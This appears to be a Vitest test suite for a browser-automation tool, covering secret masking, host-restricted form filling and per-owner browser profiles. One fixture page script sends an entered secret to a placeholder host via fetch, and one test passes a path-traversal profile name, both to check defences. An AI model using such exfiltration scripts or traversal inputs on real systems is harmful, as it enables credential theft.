import { readdirSync, readFileSync, statSync, writeFileSync } from "node:fs";
import { join } from "node:path";
import { describe, expect, test } from "vitest";
import { configured, fileWith, lectern } from "../command.mjs";
import { openPage, redirect, serve, startWeb, temporaryFolder } from "../support.mjs";

describe("a secret", () => {
  const VALUE = "Tr0ub4dor_&*[3] x";
  const secrets = {
    pass: { value: VALUE, hosts: ["127.0.0.1"] },
    theirs: { value: "not-for-you", hosts: ["127.0.0.1"], accounts: ["other"] },
  };
  const FORM = `<form action="/echo"><input name="p" aria-label="Code"><button>Go</button></form>`;
  const fillIt = { values: { 1: { secret: "pass" } } };

  test("is typed by name, and masked wherever the page echoes it", async () => {
    const echo = `<body><script>const p = new URLSearchParams(location.search).get("p");
      document.title = "x".repeat(190) + p; document.body.append(p, " ", btoa(p), " ", p.toUpperCase()); console.log(p); alert(p);
      fetch("http://unlisted.invalid/?" + encodeURIComponent(p)); throw new Error(p)</script>`;
    const records = [];
    const { call, site } = await openPage(
      { "/": FORM, "/echo": echo },
      { secrets, debug: true, onRecord: (record) => records.push(record) },
    );
    const answers = [await call("web.fill", fillIt), await call("web.fill", { submit: 2 })];
    expect(new URLSearchParams(site.saw("/echo")[0].query).get("p")).toBe(VALUE);
    expect(answers[0].markdown).toContain("[input: Code = ‹secret›][f1]");
    expect(answers[1].markdown.trim()).toMatch(/^‹secret› ‹secret›=* ‹secret›$/);
    expect(JSON.stringify([answers, records])).not.toMatch(/tr0ub/i);
    expect(records[1].secrets).toEqual(["pass"]);
  });

  test("is not split by the end of a part, nor found by guessing its start", async () => {
    const { call, answer } = await openPage(`<p>${`word ${VALUE.replace("&", "&amp;")} `.repeat(30)}</p>`, {
      secrets,
      limits: { pageChars: 50, callMs: 3000 },
    });
    for (let page = 1; page <= answer.pages; page++) expect((await call("web.read", { page })).markdown).not.toMatch(/Tr0|dor|\bx\b/);
    expect((await call("web.read", { find: "Tr0ub4" })).markdown.trim()).toBe("");
  });

  test("is masked in extracted data, its keys too", async () => {
    const { call } = await openPage(`<script type="application/ld+json">${JSON.stringify({ [VALUE]: VALUE })}</script>`, { secrets });
    expect(JSON.stringify((await call("web.extract")).data)).toContain('{"‹secret›":"‹secret›"}');
  });

  test("is typed only on its hosts, a frame's own host counting", async () => {
    const other = await serve(FORM);
    const { call, web } = await openPage(`<iframe src="${other.url("/", "localhost")}"></iframe>`, { secrets });
    expect((await call("web.fill", fillIt)).error.code).toBe("host_not_allowed");
    await call("web.open", { url: other.url("/", "localhost") });
    expect((await call("web.fill", { ...fillIt, submit: 2 })).error.code).toBe("host_not_allowed");
    expect(other.saw("/echo")).toEqual([]);
    expect((await call("web.fill", { values: { 1: { secret: "theirs" } } })).error.message).toMatch(/no secret.*Use one of: pass\./);
    expect(JSON.stringify(web.tools("mcp"))).toMatch(/secret.*pass/);
  });
});

describe("a profile", () => {
  const ROUTES = {
    "/": `<form method="post" action="/in"><input type="password" name="p" aria-label="Password"><button>Sign in</button></form>`,
    "/in": redirect("/theme", 303, { "set-cookie": "user=ada; HttpOnly" }),
    "/theme": `<script>localStorage.theme = "dark"; sessionStorage.draft = "1"</script>Signed in`,
    "/set": ({ query }) => ({ headers: { "set-cookie": query } }),
    "/who": ({ headers }) =>
      `<body>${headers.cookie ?? "nobody"} <script>document.body.append(localStorage.theme ?? "plain", sessionStorage.draft ?? "")</script>`,
  };

  async function setUp() {
    const [site, profiles] = [await serve(ROUTES), temporaryFolder()];
    const who = async (caller) => {
      const answer = await startWeb({ profiles }).call("web.open", { url: site.url("/who") }, caller);
      return answer.markdown?.trim() ?? answer.error.message;
    };
    return { site, profiles, who, path: join(profiles, "default/work.json") };
  }

  test("keeps a sign-in made at the prompt, for its owner alone", async () => {
    const { site, profiles, who, path } = await setUp();
    const { stdout, stderr } = await lectern(["browse", site.url(), "--profile", "work", ...configured({ profiles })], {
      input: "f1\nhunter2\nenter\n",
    });
    expect([site.saw("/in")[0].body, (stdout + stderr).includes("hunter2")]).toEqual(["p=hunter2", false]);
    expect(await who({ profile: "work" })).toBe("user=ada dark");
    for (const caller of [
      {},
      { profile: "home" },
      { profile: "work", account: "other" },
      { profile: "../default/work", account: "other" },
    ]) {
      expect(await who(caller)).toBe("nobody plain");
    }
    expect([JSON.parse(readFileSync(path)).version, statSync(path).mode & 0o077, readdirSync(join(profiles, "default"))]).toEqual([
      1,
      0,
      ["work.json"],
    ]);
  });

  test("takes each session's own changes", async () => {
    const { site, profiles, who } = await setUp();
    const web = startWeb({ profiles });
    const open = (query, session) => web.call("web.open", { url: site.url(`/set?${query}`), session }, { profile: "work" });
    const [first] = await Promise.all([open("a=1"), open("b=2")]);
    await open("a=;Max-Age=0", first.session);
    await web.close();
    expect(await who({ profile: "work" })).toBe("b=2 plain");
  });

  test("that is damaged or from another version is reported, and left alone", async () => {
    const { site, profiles, who, path } = await setUp();
    await startWeb({ profiles }).call("web.fetch", { url: site.url("/set?a=1") }, { profile: "work" });
    for (const [content, message] of [
      ["{", "damaged"],
      ['{"version":2}', "another version"],
    ]) {
      writeFileSync(path, content);
      expect([await who({ profile: "work" }), readFileSync(path, "utf8")]).toEqual([expect.stringContaining(message), content]);
    }
  });

  test("imports Playwright's storage state", async () => {
    const { site, profiles, who } = await setUp();
    const cookies = [
      { name: "user", value: "ada", domain: "127.0.0.1", path: "/", expires: -1, httpOnly: true, secure: false, sameSite: "Lax" },
    ];
    const file = fileWith(
      "state.json",
      JSON.stringify({ cookies, origins: [{ origin: site.url(""), localStorage: [{ name: "theme", value: "dark" }] }] }),
    );
    expect(await startWeb({ profiles }).importProfile("work", file)).toEqual({ cookies: 1, expired: 0, storageItems: 1, skipped: [] });
    expect(await who({ profile: "work" })).toBe("user=ada dark");
  });

  const COOKIES_TXT =
    "# Netscape HTTP Cookie File\n\n#HttpOnly_127.0.0.1\tFALSE\t/\tFALSE\t0\tuser\tada\n127.0.0.1\tFALSE\t/\tFALSE\t1\told\t1\n127.0.0.1\tFALSE\t/\tFALSE\t\tempty\t\n";
  test.each([
    ["as curl writes it", COOKIES_TXT],
    ["with Windows line ends, in UTF-16", Buffer.from(`\ufeff${COOKIES_TXT.replaceAll("\n", "\r\n")}`, "utf16le")],
    ["with spaces for tabs", COOKIES_TXT.replace("\t\tempty", "\t0\tempty").replaceAll("\t", "    ").replaceAll("FALSE", "false")],
  ])("imports a cookies.txt %s", async (_, content) => {
    const { profiles, who } = await setUp();
    const { stdout } = await lectern(["import", fileWith("cookies.txt", content), "--profile", "work", ...configured({ profiles })]);
    expect(stdout).toContain("Cookies: 2 (and 1 expired");
    expect(await who({ profile: "work" })).toBe("user=ada; empty= plain");
  });

  test("imports nothing from a file with a bad line", async () => {
    const profiles = temporaryFolder();
    await expect(startWeb({ profiles }).importProfile("work", fileWith("cookies.txt", `${COOKIES_TXT}oops\n`))).rejects.toThrow("line 6");
    expect(readdirSync(profiles)).toEqual([]);
  });
});
